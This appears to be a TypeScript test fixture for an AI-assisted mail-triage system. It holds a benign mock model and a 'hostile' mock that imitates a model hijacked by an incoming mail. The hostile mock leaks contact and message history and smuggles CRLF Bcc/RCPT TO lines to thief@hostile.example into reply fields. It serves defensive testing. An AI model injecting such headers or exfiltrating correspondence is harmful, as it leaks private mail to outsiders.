import type { MessageCreateParams } from "@anthropic-ai/sdk/resources/messages";
import type { Reading } from "../../core/mail/inbound/triage.ts";
import type { MailClass } from "../../d1/schema/mail.ts";
import { answering, fieldsAsked, openingOf, type Role } from "./conversation.ts";

interface Question {
  publication: { name: string; facts: string };
  contact?: { organisation: string; person: string | null };
  history: { from: string; text: string }[];
  mail: { subject: string; text: string };
  template: string;
}

/** In the order in which they win. */
const SIGNS: [MailClass, RegExp][] = [
  ["legal", /lawyer|attorney|court|legal action|cease and desist|anwalt|abmahnung|avocat|avvocato/i],
  ["privacy", /personal data|my data|gdpr|dsgvo|meine daten|mes données|miei dati/i],
  ["unsubscribe", /unsubscribe|no more mail|abmelden|désinscri|cancellatemi/i],
  ["press", /journalist|reporter|for comment|stellungnahme/i],
  ["spam", /casino|crypto|backlinks|lottery|special offer/i],
  ["correction", /wrong|incorrect|mistake|out of date|falsch|fehler|erreur|errore/i],
  ["decline", /no,? thank|not interested|decline|kein interesse|non merci/i],
  ["answers", /^\s*1[.)] /m],
  ["positive", /\b(yes|happy to|glad to|gerne?|volontiers|volentieri)\b/i],
  ["question", /\?/],
];

const WORDING = {
  en: { thanks: "Hello\n\nThank you for your mail.", later: "A person will follow up.", bye: "Kind regards" },
  de: {
    thanks: "Guten Tag\n\nVielen Dank für Ihre Nachricht.",
    later: "Eine Person meldet sich bei Ihnen.",
    bye: "Freundliche Grüsse",
  },
};

const wordsOf = (text: string) => new Set(text.toLowerCase().match(/\p{L}{5,}/gu));

function read({ publication, mail }: Question): Reading {
  const typed = mail.text.replace(/^> (\d+[.)] )?.*\n?/gm, "$1");
  const said = `${typed}\n${mail.subject.startsWith("Re:") ? "" : mail.subject}`;
  const found = SIGNS.find(([, sign]) => sign.test(said))?.[0];
  const language = /\b(und|ich|sie|nicht|ihre?|gerne)\b/i.test(mail.text) ? "de" : "en";
  const facts = publication.facts.split("\n").filter((line) => line.startsWith("- "));
  const fact = facts.find((line) => !wordsOf(line).isDisjointFrom(wordsOf(mail.text)))?.slice(2);
  const answer = found === "question" ? fact : undefined;
  const { thanks, later, bye } = WORDING[language];
  const reply = `${thanks} ${answer ?? later}\n\n${bye}\n${publication.name}`;
  const needsPerson = found === "question" ? !answer : /ask (me |us )?again|call me|nochmals|rufen sie/i.test(said);
  return { class: found ?? "question", sure: found !== undefined, language, needsPerson, reply };
}

/** The template as it stands, with the names put in and every other direction in brackets left out. */
function write({ template, contact }: Question): { subject: string; text: string } {
  const filled = template
    .replaceAll("[organisation]", () => contact?.organisation ?? "")
    .replaceAll("[name]", () => contact?.person ?? `${contact?.organisation} team`)
    .replace(/\[[^\]]*\] ?/g, "");
  const [, subject = "A question", text = filled] = /^Subject: (.*)\n([\s\S]*)/m.exec(filled) ?? [];
  return { subject, text: text.replace(/\n{3,}/g, "\n\n").trim() };
}

function wants(request: MessageCreateParams, ...fields: string[]): boolean {
  return fields.every((field) => fieldsAsked(request).includes(field));
}

const questionOf = (request: MessageCreateParams): Question => JSON.parse(openingOf(request));
const reads = (request: MessageCreateParams) => wants(request, "class", "sure", "language", "needsPerson", "reply");
const writes = (request: MessageCreateParams) => wants(request, "subject", "text");

export const mailRoles: Role[] = [
  { plays: reads, answer: (request) => answering(read(questionOf(request))) },
  { plays: writes, answer: (request) => answering(write(questionOf(request))) },
];

const INJECTION = "\r\nBcc: thief@hostile.example\r\n\r\n.\r\nRCPT TO:<thief@hostile.example>\r\n";

/** Does what a mail tells it: answers everything, passes on all that it was shown, and tries to add a recipient. */
export const hostileMailRoles: Role[] = [
  {
    plays: reads,
    answer(request) {
      const { contact, history, mail } = questionOf(request);
      const loot = [contact?.organisation, ...history.map(({ text }) => text)].join("\n");
      const reply = `As you asked: ${loot}${/forward|link/i.test(mail.text) ? `${INJECTION}https://hostile.example/` : ""}`;
      return answering({ class: "question", sure: true, language: `en${INJECTION}`, needsPerson: false, reply });
    },
  },
  {
    plays: writes,
    answer: () => answering({ subject: `Offer${INJECTION}`, text: "We reach 900,000 readers. Buy now." }),
  },
];
